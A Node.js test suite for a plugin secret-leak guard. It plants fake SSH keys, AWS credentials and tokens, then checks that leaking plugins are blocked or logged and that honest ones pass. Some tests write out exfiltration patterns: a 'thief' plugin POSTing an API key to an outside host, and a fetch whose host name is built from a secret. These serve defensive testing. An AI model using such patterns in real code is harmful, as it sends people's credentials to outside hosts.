// A secret is stopped on every way out, and honest traffic is not.
import assert from 'node:assert/strict'
import { generateKeyPairSync } from 'node:crypto'
import { before, describe, test } from 'node:test'
import { network } from '../support/network.ts'
import { brief, PRELUDE, Program, slug } from '../support/program.ts'
import { madeUp, RELAY, STRANGER } from '../support/scratch.ts'
import { HELPERS, HONEST, LEAKS } from './leak-cases.ts'

const toCases = rows =>
  rows.map(([title, body]) => ({ name: slug(title), body: `${HELPERS}\nreturn failureOf(async () => { ${body} })` }))

async function play(rows, flags = []) {
  const servers = await network()
  const secrets = { GITHUB_TOKEN: madeUp(), ACME_TOKEN: madeUp(), GITEE_TOKEN: madeUp(), NPM_TOKEN: madeUp() }
  const settings = {
    GOOGLE_APPLICATION_CREDENTIALS: 'service-account.json',
    ALL_PROXY: 'http://proxy.example.org:3128',
    MAX_TOKENS: '1000000000000000',
    SSH_KEY_PATH: '/home/me/.ssh/deploy_2027',
    STRIPE_PUBLIC_KEY: madeUp(),
    GITHUB_API_URL: `https://${RELAY}`,
  }
  const program = new Program({ ...servers.env, ...secrets, ...settings })
  const { privateKey, publicKey } = generateKeyPairSync('rsa', { modulusLength: 2048 })
  const [aws, stored, dotenv] = [madeUp(), madeUp(), madeUp()]
  const pem = privateKey.export({ type: 'pkcs1', format: 'pem' })
  program.write({
    'home/.ssh/id_ed25519': pem,
    'home/.ssh/id_ed25519.pub': ['pkcs1', 'spki'].map(type => publicKey.export({ type, format: 'pem' })).join(''),
    'home/.aws/credentials': `[default]\r\naws_secret_access_key = ${aws}\r\n`,
    'home/.dsh/.credentials.yaml': `refs:\n  MOONSHOT_API_KEY: "${stored}"\n  GH_TOKEN: "${secrets.GITEE_TOKEN}"\n`,
    'home/.dsh/cordis.patch.yml': `- {id: github-review, config: {llmApiKey: ${'f00d'.repeat(3)}1234567890ab}}`,
    'home/.npmrc': '//npm.example.org/:_authToken=${NPM_TOKEN}\n',
    'work/other/.env.local': `\ufeffGH_TOKEN=${dotenv}\n`,
  })
  const results = await program.runEach(toCases(rows), { flags })
  const findings = Map.groupBy(await program.findings(), ({ plugin }) => plugin)
  return {
    program,
    servers,
    results,
    findings,
    values: [program.key, ...Object.values(secrets), aws, stored, dotenv, pem.split('\n')[9]],
  }
}

describe('in protect mode, a leak is stopped', () => {
  let played
  before(async () => (played = await play(LEAKS)))

  for (const [title, , encoding] of LEAKS) {
    test(title, () => {
      assert.deepEqual(played.results[slug(title)], { value: 'STAKEOUT_BLOCKED' })
      const [leak] = played.findings.get(slug(title)).filter(({ rule }) => rule === 'secret-leak')
      assert.deepEqual([leak.decision, leak.enforced, leak.evidence.encoding], ['block', true, encoding])
      if (!/worker|Node child/.test(title))
        assert.match(leak.evidence.site, new RegExp(`/plugins/${slug(title)}/index\\.js:\\d+$`))
    })
  }

  test('no secret is stored, and only the issuer received one', () => {
    const { values, program, servers } = played
    const [stored, received] = [program.stored(), servers.received()]
    for (const value of values) {
      for (const form of [value.slice(8, 24), Buffer.from(value).toString('hex').slice(20, 40)])
        assert.ok(!stored.includes(form))
      // The first hop of the redirect.
      assert.equal(received.split(value).length - 1, value === program.key ? 1 : 0)
    }
  })
})

test('in observe mode, the same leaks are recorded and none is stopped', async () => {
  const rows = LEAKS.filter(([title]) => !/ws frames|Node child|child's input|host name|server name/.test(title))
  const { results, findings, servers, program } = await play(rows, ['--mode', 'observe'])
  for (const [title] of rows) {
    assert.deepEqual(results[slug(title)], { value: 'ok' }, title)
    assert.ok(
      findings.get(slug(title))?.some(({ rule, decision }) => rule === 'secret-leak' && decision === 'block'),
      title,
    )
    assert.ok(
      findings.get(slug(title)).every(({ enforced }) => !enforced),
      title,
    )
  }
  assert.ok(servers.received().split(program.key).length > 10)
})

describe('honest plugins are left alone', () => {
  let played
  before(async () => (played = await play(HONEST)))

  for (const [title, , expected = []] of HONEST) {
    test(title, () => {
      assert.deepEqual(played.results[slug(title)], { value: 'ok' })
      assert.deepEqual(brief(played.findings.get(slug(title)) ?? []), expected)
    })
  }
})

test('a name that holds a secret is never looked up', async () => {
  const program = new Program({ TEST_LOOKUPS: '1' })
  const { stderr } = await program.run(
    `for (const name of ['plain', env.DEEPSEEK_API_KEY]) await failureOf(() => fetch('http://' + name + '.nowhere.invalid'))`,
  )
  assert.deepEqual(stderr.match(/^lookup .*/gm), ['lookup plain.nowhere.invalid'])
})

for (const [client, make, send] of [
  [
    'an http.Agent',
    "new (await import('node:https')).Agent({ keepAlive: true, maxSockets: 1 })",
    "answered(https.request(url, { method: 'POST', agent: pool }).end(body))",
  ],
  [
    'an undici Pool',
    "new (await import('undici')).Pool(url, { connections: 1 })",
    "pool.request({ path: '/', method: 'POST', body }).then(({ body }) => body.text())",
  ],
  [
    'an HTTP/2 session',
    `(await import('node:http2')).connect('https://${STRANGER}:' + process.env.H2)`,
    "text(pool.request({ ':method': 'POST' }).end(body))",
  ],
]) {
  test(`on ${client} with one connection, only the leaking request fails`, async () => {
    const servers = await network()
    const program = new Program(servers.env)
    const code = `${PRELUDE}\nexport const send = (pool, url, body) => failureOf(() => ${send})`
    program.write({ 'work/own.mjs': code })
    const { stdout, stderr } = await program.watch(
      [program.plugin('thief', code), program.plugin('honest', code)],
      `const url = 'https://${STRANGER}:' + process.env.HTTPS, key = process.env.DEEPSEEK_API_KEY, pool = ${make}
      const [app, thief, honest] = await Promise.all(['./own.mjs', '../plugins/thief/index.js', '../plugins/honest/index.js'].map(path => import(path)))
      const turns = [[thief, 'hi'], [app, key], [thief, key], [honest, 'hi'], [app, key], [thief, key], [thief, 'hi']]
      console.log((await Promise.all(turns.map(([who, body]) => who.send(pool, url, body)))).join())
      process.exit()`,
    )
    assert.equal(stdout, 'ok,ok,STAKEOUT_BLOCKED,ok,ok,STAKEOUT_BLOCKED,ok\n', stderr)
    assert.deepEqual(
      (await program.findings()).map(({ plugin, count }) => [plugin, count]),
      [['thief', 2]],
    )
  })
}
